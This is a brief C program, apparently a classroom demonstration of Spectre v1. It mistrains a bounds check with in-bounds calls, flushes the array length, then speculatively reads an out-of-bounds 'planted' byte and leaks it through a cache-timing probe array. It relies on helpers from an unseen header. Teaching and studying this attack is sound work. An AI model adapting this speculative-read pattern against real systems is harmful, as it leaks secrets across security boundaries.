/* Spectre v1, with the same ten calls in bounds before each attack, and a scan in order. */
#include "classroom.h"

struct {
    size_t length;
    uint8_t items[10] __attribute__((aligned(128)));
} table = {10, {0, 1, 2, 3, 4, 5, 6, 7, 8, 9}};

APART uint8_t item(size_t index) {
    if (index >= table.length) return 0;
    BARRIER();
    return table.items[index];
}

static void one_round(size_t offset) {
    for (size_t index = 0; index < 10; ++index) sink &= item(index);
    _mm_clflush(&table.length);
    flush_probe();
    dawdle();
    probe[item((uintptr_t)&planted[offset] - (uintptr_t)table.items) * STRIDE] += 3;
    scan(1);
}

int main(int argc, char** argv) { return demonstrate(argc, argv, one_round); }
